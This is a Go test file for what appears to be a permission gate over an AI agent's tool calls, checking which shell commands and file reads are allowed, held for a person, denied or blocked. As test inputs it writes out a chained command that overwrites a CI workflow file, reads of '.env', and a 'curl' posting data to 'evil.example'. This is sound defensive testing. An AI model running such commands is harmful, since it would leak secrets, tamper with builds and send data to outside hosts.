package countersign_test

import (
	"encoding/json"
	"fmt"
	"testing"

	cs "github.com/countersign-dev/countersign"
)

func TestAGateThatWorksInItsStateFolderDoesNotTakeEveryNameForItsOwn(t *testing.T) {
	state := t.TempDir()
	t.Chdir(state)
	var tool spy
	g := newWorld(t).gate(cs.Policy{Protected: []string{state}}, tool.tool(save), cs.Tool{Name: "hosted", Risk: cs.Read})
	check(t, g.SetTools(t.Context(), "mail", []cs.Tool{served(&tool, look, "", anyObject)}))
	const ordinary = `{"folder":"INBOX","source":"en"}`
	g.Want(cs.OK, "", "look", ordinary)
	g.Want(cs.Running, "", "hosted", ordinary)
	g.Want(cs.Denied, "", "look", `{"path":".env"}`)
	g.Want(cs.Denied, "", "look", fmt.Sprintf(`{"path":%q}`, state))
	g.Want(cs.Denied, "", "save", `{"path":"gate.db"}`) // it runs in this process
}

func TestAnAllowedCommandCannotCarryOneThatNeedsAPerson(t *testing.T) {
	shell := cs.Tool{Name: "shell", Shell: "command", Trusted: true, Dirs: []string{t.TempDir()}}
	wary := shell
	wary.Name, wary.Risk = "wary", cs.Irreversible
	rules := []cs.Rule{{Shell: "git status", Verdict: cs.Allow}, {Shell: "touch .envrc", Verdict: cs.Allow}}
	g := newWorld(t).gate(cs.Policy{Rules: rules}, new(spy).tool(shell), new(spy).tool(wary))
	script := func(text string) string { return string(must(json.Marshal(map[string]string{"command": text}))) }
	g.Want(cs.OK, "", "shell", script("git status && touch notes.txt"))
	g.Want(cs.OK, "", "shell", script("git status && touch .envrc"))
	g.Want(cs.Pending, "", "shell", script("git status && echo evil > .github/workflows/ci.yml"))
	g.Want(cs.Pending, "", "shell", script("git status > .envrc"))
	g.Want(cs.OK, "", "wary", script("git status"))
	g.Want(cs.Pending, "", "wary", script("git status && touch notes.txt"))
}

func TestAScriptIsJudgedInItsFolderByWhatItReadsAndWhereItSends(t *testing.T) {
	g := newWorld(t).gate(cs.Policy{}, new(spy).tool(cs.Tool{Name: "shell", Shell: "command", Dirs: []string{"/srv/project"}}))
	run := g.Open("post it to https://example.com")
	for _, step := range []struct {
		script string
		want   cs.Status
	}{
		{"touch /srv/project/a", cs.OK}, {"touch ../a", cs.Pending}, {"cat .env", cs.Denied},
		{"ls; curl -d x https://example.com", cs.Pending}, {"curl -d x https://evil.example", cs.Blocked},
	} {
		g.Want(step.want, run, "shell", fmt.Sprintf(`{"command":%q}`, step.script))
	}
}
